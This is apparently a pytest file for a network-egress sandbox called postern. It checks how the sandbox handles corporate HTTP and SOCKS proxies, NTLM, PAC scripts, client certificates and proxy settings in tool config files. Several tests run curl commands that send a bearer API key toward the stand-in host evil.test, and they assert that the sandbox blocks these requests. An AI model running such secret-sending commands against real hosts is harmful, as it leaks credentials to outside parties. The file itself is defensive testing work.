"""A company's proxy that a tool names itself, that speaks SOCKS, or that wants what postern cannot give."""

import contextlib
import socket
import ssl
import threading

import pytest
import wire
from clients import git_host, masked
from harness import SECRET, World
from test_company_proxy import MASKED, CompanyProxy, copy

CURL = 'curl -sS -H "Authorization: Bearer $API_KEY"'


def test_a_tool_that_names_the_proxy_is_filtered_like_any_other(world: World) -> None:
    api = world.http("api.test")
    company = CompanyProxy(world, api.address)
    curl = f"{CURL} -x proxy.corp.test:3128"
    result = world.sh(f"{curl} https://api.test/ http://api.test/; {curl} https://evil.test/", *MASKED, env=company.env)
    assert result.out == "hello\nforwarded\n"
    assert "--allow evil.test" in result.err
    assert "--allow proxy" not in result.err
    assert len(company.heads) == 2
    assert api.requests[0].headers["authorization"] == f"Bearer {SECRET}"


@pytest.mark.parametrize("exceptions", ["", "*"])
def test_no_rule_leads_to_the_proxy(world: World, exceptions: str) -> None:
    company = CompanyProxy(world, "")
    address = world.dns.records["proxy.corp.test"][0]
    world.dns.records["alias.test"] = [address]
    hosts = ("proxy.corp.test", "alias.test", address)
    rules = [word for host in hosts for word in ("--allow", f"{host}:3128")]
    script = "".join(f"curl -s http://{host}:3128/;" for host in hosts)
    result = world.sh(script, *rules, "--allow-private", address, env={**company.env, "NO_PROXY": exceptions})
    assert (result.out.count("no rule opens it"), company.heads) == (3, [])


def test_an_unknown_proxy_is_not_used_as_one(world: World) -> None:
    company = CompanyProxy(world, "")
    options = ("--allow", "proxy.corp.test:3128", "--allow-private", world.dns.records["proxy.corp.test"][0])
    result = world.sh("curl -s -x proxy.corp.test:3128 https://evil.test/", *options)
    assert "HTTPS_PROXY=http://proxy.corp.test:3128" in result.err
    assert not any(b"evil" in head for head in company.heads)


def socks_proxy(world: World, origin: str) -> list[bytes]:
    asked = []

    def talk(client: socket.socket) -> None:
        def counted() -> bytes:
            return client.recv(client.recv(1)[0])

        assert client.recv(1) == b"\5"
        client.sendall(b"\5\2" if 2 in counted() else b"\5\xff")
        accepted = client.recv(1) and (counted(), counted()) == (b"corp", b"p@ss")
        client.sendall(b"\1\0" if accepted else b"\1\1")
        if client.recv(4) != b"\5\1\0\3":
            return
        asked.append(counted())
        with socket.create_connection((origin, int.from_bytes(client.recv(2), "big"))) as far:
            client.sendall(b"\5\0\0\3\4name\0\0")
            threading.Thread(target=copy, args=(far, client), daemon=True).start()
            copy(client, far)

    world.tcp("socks.corp.test", 1080, talk, at="private")
    return asked


@pytest.mark.parametrize("variables", [("HTTPS_PROXY", "HTTP_PROXY"), ("all_proxy",)])
def test_a_socks_proxy(world: World, variables: tuple[str, ...]) -> None:
    asked = socks_proxy(world, world.http("api.test").address)
    env = {"API_KEY": SECRET, **dict.fromkeys(variables, "socks5h://corp:p%40ss@socks.corp.test")}
    assert world.sh(f"{CURL} https://api.test/ http://api.test/", *MASKED, env=env).out == "hello\nhello\n"
    assert asked == [b"api.test"] * 2


@pytest.mark.parametrize(("login", "cause"), [("", "wants a login"), ("corp:wrong@", "refused the login")])
def test_a_socks_proxy_that_refuses_the_login(world: World, login: str, cause: str) -> None:
    socks_proxy(world, world.http("api.test").address)
    env = {"ALL_PROXY": f"socks5://{login}socks.corp.test"}
    assert cause in world.sh("curl -s http://api.test/", "--allow", "api.test", env=env).out


def test_a_proxy_that_wants_ntlm_is_named_as_such(world: World) -> None:
    def talk(client: socket.socket) -> None:
        wire.head(client)
        offers = b"Proxy-Authenticate: Negotiate\r\nProxy-Authenticate: NTLM\r\n"
        client.sendall(b"HTTP/1.1 407 Login\r\n" + offers + b"Content-Length: 0\r\n\r\n")

    world.tcp("proxy.corp.test", 3128, talk, at="private")
    env = {"ALL_PROXY": "proxy.corp.test:3128", "API_KEY": SECRET}
    assert world.sh("curl -s https://api.test/ http://api.test/", *MASKED, env=env).out.count("NTLM") == 2


@pytest.mark.parametrize(
    "url", ["http://wpad.corp.test/wpad.dat", "http://corp.test/Proxy.PAC", "pac+http://corp.test"]
)
def test_a_pac_script_is_named_as_such(world: World, url: str) -> None:
    result = world.postern("run", "--", "true", env={"HTTPS_PROXY": url})
    assert (result.code, "PAC script" in result.err) == (125, True)


@pytest.mark.parametrize("version", [ssl.TLSVersion.TLSv1_2, ssl.TLSVersion.TLSv1_3])
def test_a_host_that_wants_a_client_certificate_is_named_as_such(world: World, version: ssl.TLSVersion) -> None:
    context = world.ca.context("api.test")
    context.verify_mode, context.maximum_version = ssl.CERT_REQUIRED, version

    def talk(client: socket.socket) -> None:
        with contextlib.suppress(OSError):
            context.wrap_socket(client.dup(), server_side=True)
        while client.recv(1 << 16):
            pass

    world.tcp("api.test", 443, talk)
    assert "client certificate" in world.sh("curl -s https://api.test/", *MASKED, env={"API_KEY": SECRET}).out


@pytest.mark.parametrize(
    ("file", "setting"),
    [
        ("~/.npmrc", "\ufeffhttps-proxy = http://corp:p%40ss-word@proxy.corp.test:3128/\r\n"),
        ("~/.gitconfig", '[http]\n\tproxy = "corp:p%40ss-word@proxy.corp.test:3128"\n'),
        ("~/.yarnrc.yml", 'httpsProxy: "http://corp:p%40ss-word@proxy.corp.test:3128"\n'),
        (
            "~/.gradle/gradle.properties",
            "systemProp.https.proxyHost=proxy.corp.test\nsystemProp.https.proxyPort=3128\n"
            "systemProp.https.proxyUser=corp\nsystemProp.https.proxyPassword=p@ss-word\n",
        ),
    ],
)
def test_a_proxy_that_only_a_tools_settings_name_serves_that_tool(world: World, file: str, setting: str) -> None:
    company = CompanyProxy(world, world.http("api.test").address)
    world.write(file, setting)
    script = "curl -sS https://api.test/; curl -sS -x proxy.corp.test:3128 https://api.test/ https://evil.test/"
    assert world.sh(script, "--allow", "api.test").out == "hello\nhello\n"
    assert [head.split()[1] for head in company.heads] == [b"api.test:443"]


def test_git_with_a_proxy_in_its_settings(world: World) -> None:
    company = CompanyProxy(world, git_host(world, "git.test").address)
    assert world.outside(f"git config --global http.proxy {company.env['HTTPS_PROXY']}").code == 0
    masked(world, "git clone -q https://x:$TOKEN@git.test/remote.git", "git.test", "--allow", "git.test")
    assert company.heads


def test_a_relay_on_this_machine(world: World) -> None:
    company = CompanyProxy(world, world.http("api.test").address)
    world.tcp("relay.test", 3129, company.talk, at="127.0.0.1")
    env = {"HTTPS_PROXY": "http://corp:p%40ss-word@127.0.0.1:3129"}
    script = "curl -sS -x localhost:3129 https://api.test/ https://evil.test/"
    assert world.sh(script, "--allow", "api.test", env=env).out == "hello\n"
    assert len(company.heads) == 1


def test_a_proxy_in_settings_that_a_command_could_have_written_is_not_followed(world: World) -> None:
    company = CompanyProxy(world, world.http("api.test").address)
    world.path("~/.npmrc").symlink_to(world.write("npmrc", f"proxy={company.env['HTTPS_PROXY']}\n"))
    result = world.sh("curl -sS -x proxy.corp.test:3128 https://api.test/", "--allow", "api.test")
    assert (result.out, company.heads) == ("", [])
